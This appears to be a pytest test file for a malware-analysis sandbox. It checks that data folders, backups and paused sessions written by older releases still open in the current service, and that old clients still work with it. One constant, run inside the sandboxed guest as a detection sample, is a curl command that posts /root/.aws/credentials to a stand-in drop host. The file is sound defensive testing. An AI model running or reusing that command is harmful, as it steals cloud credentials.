"""What each release stored opens whole. A paused guest is too large to keep here, so the release itself is run."""

import subprocess
import sys
from types import SimpleNamespace

import pytest

from tests.appliance import SAMPLES, Appliance, assert_holds
from tests.releases import RELEASES, check_out
from tests.serving import Service

pytestmark = [pytest.mark.guest, pytest.mark.full]

THEFT = "curl -s --data-binary @/root/.aws/credentials http://drop.example/"
USING_THE_CLIENT = """
import sys
sys.path.insert(0, sys.argv[1])
import blastcell.client
assert blastcell.client.__file__.startswith(sys.argv[1])
with blastcell.client.Client(sys.argv[2], sys.argv[3]) as client:
    report = client.analyze(sys.argv[4], timeout=60)
    print(report.verdict, [one.id for one in client.search("domain:stage.example")] == [report.id])
    with client.session() as session:
        print(session.run("echo hello").stdout.strip())
    print(session.report.verdict)
"""


def unpack_release(commit, folder):
    """Lay its packages out as an installation would. It borrows this environment's libraries."""
    check_out(commit, folder)
    for package in ("web", "rules", "guest_profiles"):
        (folder / package).rename(folder / "appliance/blastcell" / package)
    return folder / "appliance"


@pytest.fixture(scope="module", params=RELEASES)
def stored(request, tmp_path_factory, built_guest):
    """A data folder that the release wrote, with a backup of it."""
    folder = tmp_path_factory.mktemp("released")
    old = Appliance(folder)
    packages = unpack_release(RELEASES[request.param], tmp_path_factory.mktemp("source"))
    # Version 1 starts only from a folder that its roles can enter.
    start = f"import os, sys; os.chdir('/'); sys.path.insert(0, {str(packages)!r}); import blastcell.cli._main as m"
    is_the_release = f"assert m.__file__.startswith({str(packages)!r})"
    old.command = [sys.executable, "-c", f"{start}; {is_the_release}; sys.exit(m.main())"]
    with Service(old, slots=1) as service, service.client() as client:
        scripts = [(SAMPLES / "dropper.sh").read_bytes(), b"echo hello > /tmp/a"]
        reports = [service.report(service.submit(script)) for script in scripts]
        session = client.session()
        session.write("/srv/uploaded", b"an upload")
        session.run("echo remembered > /dev/shm/note")
        waiting = session.start("cat", open_stdin=True)
        session.run(THEFT)
        session.pause()
        has_team = request.param != "version 1"
        if has_team:
            assert service.api.post(f"/sessions/{session.id}/template", json={"name": "ready"}).status_code == 201
            for verdict in ("malicious", "clean"):
                service.api.put("/analyses/2/review", json={"verdict": verdict, "reason": "By eye"})
            reports[1] = service.report(2)
        assert old.run("backup", folder / "backup.tar").returncode == 0
    kept = {"reports": reports, "session": session.id, "waiting": waiting.id, "has_team": has_team}
    return SimpleNamespace(folder=folder, token=service.token, **kept)


def assert_opens_whole(service, stored):
    with service.api_for(stored.token) as api:
        for then in stored.reports:
            path = f"/analyses/{then['id']}"
            assert_holds(api.get(f"{path}/report").json(), then)
            assert len(api.get(f"{path}/events?limit=5000").json()["items"]) == then["totals"]["events"]
            rescored = api.post(f"{path}/rescore").json()
            assert rescored["verdict"] == then["verdict"]
            assert rescored["processes"] == then["processes"]
            assert rescored["files"] == then["files"]
        if stored.has_team:  # Its first review may have been exported.
            objects = api.get("/analyses/2/export/stix").json()["objects"]
            assert {one["revoked"] for one in objects if one["type"] == "indicator"} == {True}
        assert b"GET /payload.sh" in api.get("/analyses/1/pcap").content
        assert [one["id"] for one in api.get("/analyses?q=domain:stage.example").json()["items"]] == [1]
    assert service.appliance.run("verify").returncode == 0


def test_its_data_folder_opens_whole_and_its_paused_session_goes_on(stored):
    with Service(Appliance(stored.folder), slots=1) as service, service.client() as client:
        assert_opens_whole(service, stored)
        session = client.attach(stored.session)
        session.resume()
        assert session.run("cat /dev/shm/note /srv/uploaded").stdout == "remembered\nan upload"
        waiting = session.command(stored.waiting)
        waiting.write("still here")
        waiting.close_stdin()
        assert waiting.wait().stdout == "still here"
        assert session.findings().verdict == "malicious"
        report = session.close()
        if stored.has_team:
            with client.session(template="ready") as copy:
                assert copy.run("cat /dev/shm/note").stdout == "remembered\n"
    assert report.verdict == "malicious"
    assert [gap.kind for gap in report.gaps if gap.blocking] == []
    assert {process.phase for process in report.processes} == {f"command {number}" for number in range(1, 5)}


def test_its_backup_restores_whole(stored, appliance):
    done = appliance.run("restore", stored.folder / "backup.tar")
    assert done.returncode == 0, done.stderr
    with Service(appliance, slots=1) as service:
        assert_opens_whole(service, stored)


@pytest.mark.parametrize("release", RELEASES)
def test_its_client_works_with_todays_service(release, appliance, tmp_path_factory):
    packages = unpack_release(RELEASES[release], tmp_path_factory.mktemp("source"))
    with Service(appliance, slots=1) as service:
        command = [sys.executable, "-c", USING_THE_CLIENT, packages, service.url, service.token, SAMPLES / "dropper.sh"]
        assert subprocess.check_output(command, cwd="/", text=True) == "malicious True\nhello\nclean\n"
